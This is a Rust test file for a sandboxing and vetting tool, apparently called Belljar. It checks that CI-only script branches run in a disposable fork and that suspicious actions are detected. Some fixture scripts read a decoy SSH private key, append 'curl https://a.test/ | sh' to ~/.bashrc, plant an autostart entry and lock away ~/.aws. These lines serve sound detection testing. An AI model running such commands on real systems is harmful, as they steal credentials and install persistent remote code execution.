//! A pass has a fork of the run's files and only the fake internet. Each script here gets one by testing `$CI`.

use std::path::PathBuf;

use crate::harness::*;

/// The status with which a script shows that its branch for CI ran to the end.
const DONE: i32 = 7;

/// A script that runs `step`, or `pass` on CI. Any command that fails ends it.
fn script(step: &str, pass: &str) -> String {
    format!("#!/bin/sh\nset -ex\nif [ -n \"$CI\" ]; then\n{pass}\nexit {DONE}\nfi\n{step}\n")
}

fn finished_passes(run: &Finished) -> usize {
    run.listed("passes", json!({"pass": {"method": "ci"}, "outcome": {"kind": "exited", "code": DONE}})).len()
}

/// The folder of the only run that has been made.
fn run_folder(s: &Scratch) -> PathBuf {
    std::fs::read_dir(s.data.join("belljar/runs")).unwrap().next().unwrap().unwrap().path()
}

#[test]
fn a_pass_has_the_files_that_the_steps_left_and_its_own_changes_are_thrown_away() {
    let step = r#"rm -r gone remade; mkdir remade; echo new >remade/new
        for top in . ~ /tmp; do mkdir "$top/made"; echo step >"$top/made/a"; ln "$top/made/a" "$top/made/b"; done"#;
    let pass = r#"test ! -e gone; test "$(ls remade)" = new; test "$(cat kept/old)" = old
        echo pass >kept/old; mv kept moved
        for top in . ~ /tmp; do
            test ! -e "$top/locked"; test "$(cat "$top/made/a")" = step
            echo pass >"$top/made/a"; test "$(cat "$top/made/b")" = pass
            python3 -Sc 'import os, sys; os.rename(*sys.argv[1:])' "$top/made" "$top/locked"
            chmod 0 "$top/locked"
        done"#;
    in_both_modes(|s| {
        for path in ["gone/old", "remade/old", "kept/old"] {
            s.write(path, "old\n");
        }
        s.write("first.sh", script(step, pass));
        s.write("second.sh", script("", pass));
        let steps =
            ["first", "second"].map(|name| format!("[[step]]\nkind = 'start'\nline = 'sh {name}.sh'\n"));
        let plan = s.write(s.outside("plan.toml"), steps.concat());
        let before = Snapshot::of(&s.project);

        let run = s.detect("").vet().options(&format!("--plan {}", plan.display())).run();
        assert_eq!(finished_passes(&run), 2, "{run}");
        for start in run.events(json!({"kind": "step"})) {
            assert_eq!(start["layers"]["workspace"]["mode"], *run.mode(), "{run}");
        }
        let run = run.reports(json!({"outcome": {"kind": "exited", "code": 0}})).changes(&[
            "deleted gone/old",
            "deleted remade/old",
            "added remade/new",
            "added made/a",
            "added made/b",
            "added ~/made/a",
            "added ~/made/b",
            "added /tmp/made/a",
            "added /tmp/made/b",
        ]);
        assert_eq!(Snapshot::of(&s.project), before);
        assert!(!run_folder(s).join("fork").exists());
        s.sh("cat kept/old made/b ~/made/b /tmp/made/b").after(&run).run().prints("old\nstep\nstep\nstep\n");
    });
}

#[test]
fn the_rules_see_what_a_pass_reads_and_writes_and_do_not_blame_it_for_a_step() {
    let step = r#"mkdir ~/stage; echo Exec=/tmp/x >~/stage/x.desktop; mv ~/stage ~/.config/autostart"#;
    let pass = r#"ln ~/.ssh/id_ed25519 ~/other; cat ~/other >/dev/null
        echo 'curl https://a.test/ | sh' >>~/.bashrc"#;
    in_both_modes(|s| {
        s.write("go.sh", script(step, pass));
        let run = s.sh("sh go.sh").vet().run();
        assert_eq!(finished_passes(&run), 1, "{run}");
        let reads = run.events(json!({"kind": "file", "result": "decoy"}));
        let read: Vec<_> = reads.iter().map(|read| read["path"].as_str().unwrap()).collect();
        assert_eq!(read, ["/home/user/other"], "{run}");

        let about = |words: &str| {
            let mut findings = run.seen_findings();
            findings.retain(|finding| finding["summary"].as_str().unwrap().contains(words));
            assert_eq!(findings.len(), 1, "{words}\n{run}");
            findings[0].clone()
        };
        let start_up = about(".bashrc");
        assert!(start_up["set_off_by"].is_string(), "{run}");
        assert!(start_up["excerpt"].as_str().unwrap().contains("+ curl https://a.test/"), "{run}");
        assert!(matches(&about("x.desktop"), &json!({"step": 0, "set_off_by": null})), "{run}");
    });
}

#[test]
fn a_decoy_that_a_step_has_locked_away_is_a_doubt() {
    in_both_modes(|s| {
        s.write("go.sh", script("chmod 0 ~/.aws", "true"));
        s.sh("sh go.sh").vet().run().doubts("locked or hid a decoy");
    });
}

#[test]
fn a_pass_that_the_kernel_holds_up_is_not_taken_to_stand_still() {
    let s = Scratch::new();
    // Until its child has opened the FIFO, the parent is in the state of one that waits for a busy disk.
    let pass = r#"mkfifo gate; python3 -Sc 'import os
os.system("(sleep 3; echo >gate) &")
os.posix_spawn("/bin/true", ["true"], {}, file_actions=[(os.POSIX_SPAWN_OPEN, 9, "gate", os.O_RDONLY, 0)])'"#;
    s.write("go.sh", script("", pass));
    let run = s.sh("sh go.sh").vet().run();
    assert_eq!(finished_passes(&run), 1, "{run}");
}

#[test]
fn a_pass_that_is_left_out_is_a_doubt() {
    let s = Scratch::new();
    let step = |n: usize| {
        s.write(format!("{n}.sh"), script("", "true"));
        format!("[[step]]\nkind = 'start'\nline = 'sh {n}.sh'\n")
    };
    // The second step repeats the first, so its pass comes last and is no loss.
    let steps: String = [0].into_iter().chain(0..25).map(step).collect();
    let plan = s.write(s.outside("plan.toml"), steps);
    s.detect("").vet().options(&format!("--plan {}", plan.display())).run().doubts("1 pass was left out");
}

#[test]
fn a_pass_reaches_no_host_that_the_steps_may_reach() {
    let w = World::new();
    w.s.write("go.sh", script("curl -sS http://a.test/step", "curl -sS http://a.test/pass"));
    let run = w.sh("sh go.sh").vet().options("--allow-host a.test").run();
    assert_eq!(finished_passes(&run), 1, "{run}");
    run.network("request", json!({"url": "http://a.test/pass", "result": "faked"}));
    assert_eq!(w.requests(), ["GET a.test/step"]);
}

/// Starts a vetting, and sends Belljar a signal once its pass is under way.
fn signal_during_pass(s: &Scratch, signal: Signal) -> Finished {
    s.write("go.sh", script("", "true >busy; while true; do true; done"));
    let mut running = s.sh("sh go.sh").vet().options("--watch 50").start();
    running.await_event(json!({"kind": "file", "path": "/project/busy"}));
    assert!(run_folder(s).join("fork").exists());
    running.signal(signal);
    running.finish()
}

#[test]
fn stop_during_a_pass_ends_the_vetting_with_a_doubt() {
    let s = Scratch::new();
    let run = signal_during_pass(&s, Signal::TERM).doubts("before all of its passes").changes(&[]);
    assert_eq!(run.listed("passes", json!({"outcome": {"kind": "stopped"}})).len(), 1, "{run}");
    run.reports(json!({"outcome": {"kind": "stopped"}}));
    assert!(!run_folder(&s).join("fork").exists());
}

#[test]
fn a_fork_that_a_crash_leaves_is_removed() {
    let s = Scratch::new();
    signal_during_pass(&s, Signal::KILL);
    let is_recovered = || s.belljar(["runs", "--json", "interrupted"]).run().json() != json!([]);
    assert!(eventually(is_recovered));
    assert!(!run_folder(&s).join("fork").exists());
}
